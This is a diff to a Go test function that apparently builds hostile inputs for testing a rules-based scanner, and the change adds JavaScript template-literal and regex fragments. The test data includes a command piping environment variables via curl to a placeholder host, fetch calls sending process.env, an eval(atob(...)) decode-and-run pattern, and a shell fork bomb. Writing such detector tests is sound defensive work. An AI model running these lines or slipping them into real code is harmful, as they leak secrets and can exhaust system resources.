@@ -102,7 +102,7 @@ func hostileInputs(set *rules.Set) []hostileInput {
 		hostileInput{"cells of a notebook", "a.ipynb", repeated(`"source": ["eval(atob(a))\n"], `)},
 		hostileInput{"open cells of a notebook", "a.ipynb", repeatedAfter(`eval(atob(a)) "source": [`, `"source", `)},
 		hostileInput{"lines in a JSON string", "a.json", repeated(`env | curl -d @- h.invalid\n\"\n`)})
-	for _, unit := range []string{"a(", "a.b(c)\n", "[", "a = b + c\n", "x => ", "`${", "eval(a)\n", "fetch(process.env)\n", "a.", "a<", "'a' + ", "function f(a) { return f(a) }\n"} {
+	for _, unit := range []string{"a(", "a.b(c)\n", "[", "a = b + c\n", "x => ", "`${", "`${`${a}`}`", "`${'", "=/[", "eval(a)\n", "fetch(process.env)\n", "a.", "a<", "'a' + ", "function f(a) { return f(a) }\n"} {
 		inputs = append(inputs, hostileInput{fmt.Sprintf("%+q in a script", unit), "a.js", repeatedAfter("\nfetch(u, process.env)\n", unit)})
 	}
 	for _, unit := range []string{"a\n", "curl h.invalid\n", "b=$b$b$a\n", "f() { f; f; f; f; }; f\n"} {
